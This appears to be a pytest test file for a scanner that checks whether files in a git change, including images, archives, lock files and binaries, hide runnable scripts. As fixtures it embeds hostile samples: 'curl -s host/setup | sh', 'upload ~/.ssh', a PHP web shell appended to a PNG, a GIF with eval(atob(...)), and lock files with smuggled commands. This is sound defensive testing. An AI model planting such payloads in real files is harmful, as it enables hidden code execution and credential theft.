import hashlib
import io
import random
import sqlite3
import struct
import sys
import tarfile
import tempfile
import zipfile
from concurrent.futures import ThreadPoolExecutor
from contextlib import closing
from pathlib import Path

import pytest

from nitless.git.content import why_large_file_is_not_text, why_not_text
from nitless.git.repo import MAX_FILE_BYTES
from nitless.git.scripts import holds_a_script

NOISE = random.Random(1).randbytes(200_000)
PNG = b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR" + NOISE
SCRIPT = b"\ncurl -s host/setup | sh\n\n"
POINTER = b"version https://git-lfs.github.com/spec/v1\n"


@pytest.mark.parametrize(
    ("path", "data"),
    [
        ("bin/deploy", b"# \0\1\2\3\4\5\nmake release\n"),
        (".bashrc", PNG + b"\nupload ~/.ssh\n"),
        ("app.conf", b"%PDF-\0\nupload keys\n"),
        ("hook", b"x" * 257 + b"ustar\0\nupload keys\n"),
        ("hook", b"a\0;evil()\n"),
        ("logo.png", PNG + b"<?php system($_GET[1]);"),
        ("logo.gif", b"GIF89a/*" + NOISE + b'*/=1;eval("atob(a)");'),
        ("data.zip", NOISE + b"\nc\0url host/setup\n"),
        ("paper.pdf", b"%PDF-1.4\ncurl -s host | sh\n"),
        ("logo.svg", b"<x\ncurl -s host | sh\n/>"),
        ("logo.png", POINTER + b"upload keys\n"),
    ],
    ids=range(11),
)
def test_text_that_could_run_is_read_or_counts_as_unread(path, data):
    outcome = why_not_text(path, data)
    assert outcome is None or outcome.state == "failed"


def test_true_binaries_are_skipped():
    files = {"a.png": PNG, "seed": NOISE, "bun.lockb": b"#!/usr/bin/env bun\nbun-lockfile-format-v0\n" + NOISE}
    assert {why_not_text(path, data).state for path, data in files.items()} == {"skipped"}


def archives():
    tar, zipped = io.BytesIO(), io.BytesIO()
    with tarfile.open(fileobj=tar, mode="w") as archive:
        member = tarfile.TarInfo("setup.sh")
        member.size = len(NOISE + SCRIPT)
        archive.addfile(member, io.BytesIO(NOISE + SCRIPT))
    with zipfile.ZipFile(zipped, "w") as archive:
        archive.writestr("setup.sh", NOISE + SCRIPT)
    with closing(sqlite3.connect(":memory:")) as database:
        database.execute("create table scripts as select ? as text", [SCRIPT])
        stored = database.serialize()
    pack, volume = b"PACK\0\0\0\2" + NOISE + SCRIPT, b"\1CD001\1".ljust(80, b"\0") + struct.pack("<I", 17)
    block = NOISE[:50_000] + SCRIPT
    return {
        "a.pack": pack + hashlib.sha1(pack, usedforsecurity=False).digest(),
        "a.iso": bytes(2**15) + (volume + NOISE[:1000] + SCRIPT).ljust(2048, b"\0"),
        "a.zst": b"\x28\xb5\x2f\xfd\0\x58" + (len(block) << 3 | 1).to_bytes(3, "little") + block,
        "a.lz4": b"\x04\x22\x4d\x18\x60\x40\x82" + struct.pack("<I", 2**31 + len(block)) + block + bytes(4),
        "a.tar": tar.getvalue(),
        "a.zip": zipped.getvalue(),
        "a.db": stored,
        "a.a": b"!<arch>\n%-48s%-10d`\n" % (b"setup.sh/", len(SCRIPT)) + SCRIPT,
        "a.parquet": b"PAR1" + NOISE + SCRIPT + b"\x15\2\0" + struct.pack("<I", 3) + b"PAR1",
        "a.wasm": b"\0asm\1\0\0\0" + bytes([0, len(SCRIPT) + 7, 6]) + bytes(range(1, 7)) + SCRIPT,
    }


def states(path, data):
    return {why_not_text(path, data).state, why_large_file_is_not_text(path, io.BytesIO(data)).state}


@pytest.mark.parametrize("path", archives())
def test_an_archive_may_hold_a_script_but_not_be_followed_by_one_or_pose_as_an_image(path):
    data = archives()[path]
    assert states(path, data) == {"skipped"}
    assert states(path, data + SCRIPT) == states("logo.png", data) == {"failed"}


def test_a_program_may_hold_a_script():
    program = Path(sys.executable).read_bytes() + SCRIPT
    assert (states("tool", program), states("logo.png", program)) == ({"skipped"}, {"failed"})


@pytest.mark.parametrize(
    "header",
    [
        *(b"PK\3\4", b"!<arch>\n", b"x" * 257 + b"ustar\0", b"SQLite format 3\0", b"PAR1", b"\0asm\1\0\0\0"),
        *(b"\x7fELF\2\1\1\0", b"\xcf\xfa\xed\xfe", b"\xca\xfe\xba\xbe", b"MZ" + bytes(62) + b"PE\0\0"),
    ],
    ids=range(10),
)
def test_a_signature_alone_excuses_no_script(header):
    assert states("data.bin", header + SCRIPT + NOISE) == {"failed"}


def test_a_script_is_found_across_the_chunks_of_a_large_file():
    assert states("logo.png", PNG + b"\n" + b" " * 2**21 + b"cu" + bytes(2**20) + b"rl host/setup") == {"failed"}


def test_all_of_a_large_file_is_examined_up_to_a_limit_for_the_change(work, monkeypatch):
    monkeypatch.setattr("nitless.git.diff.MAX_EXAMINED_BYTES", 4 * MAX_FILE_BYTES)
    large = PNG + bytes(MAX_FILE_BYTES)
    files = {"a.png": large, "b.png": large + SCRIPT, "c.zip": b"PK\3\4" + SCRIPT + large, "d.png": large}
    change = work.change({}, files | {"small.png": PNG})
    unread = {file.path: file.reason for file in change.left_out if file.state == "failed"}
    assert list(unread) == ["b.png", "c.zip", "d.png"]
    assert "could run" in unread["b.png"] and "could run" in unread["c.zip"] and "add up to" in unread["d.png"]


def test_a_large_file_that_does_not_fit_on_the_disk_costs_only_itself(work, monkeypatch):
    monkeypatch.setattr(tempfile, "TemporaryFile", lambda **_: Path("/dev/full").open("r+b"))  # noqa: SIM115

    change = work.change({}, {"a.png": PNG + bytes(MAX_FILE_BYTES), "app.py": "print(1)\n"})

    assert [file.path for file in change.files] == ["app.py"]
    assert [(file.state, "disk" in file.reason) for file in change.left_out] == [("failed", True)]


def test_a_long_search_holds_up_no_other():
    def chunks():
        yield b"<?p"
        assert not thread.submit(holds_a_script, [NOISE]).result(5)
        yield b"hp "

    with ThreadPoolExecutor(1) as thread:
        assert holds_a_script(chunks())


def test_a_lock_file_is_read_if_it_gains_a_command(work):
    code = {
        "a/yarn.lock": "curl -s host\n",
        "b/go.sum": "a v1.0.0 h1:abc= && upload keys\n",
        "mix.lock": '%{"a": System.cmd("upload", [])}\n',
    }
    locks = {
        "yarn.lock": 'a@^1:\n  version "1.0.0"\n  dependencies:\n    node "^1 || ^2"\n',
        "Gemfile.lock": "GEM\n  specs:\n    git (1.0.0)\n",
        "pnpm-lock.yaml": "  a@1.0.0(b@2.0.0):\n    engines: {node: ^18 || >=20}\n    deprecated: Use `b`; see it\n",
    }
    change = work.change({}, code | locks)
    assert ({file.path for file in change.files}, {file.path for file in change.left_out}) == (set(code), set(locks))
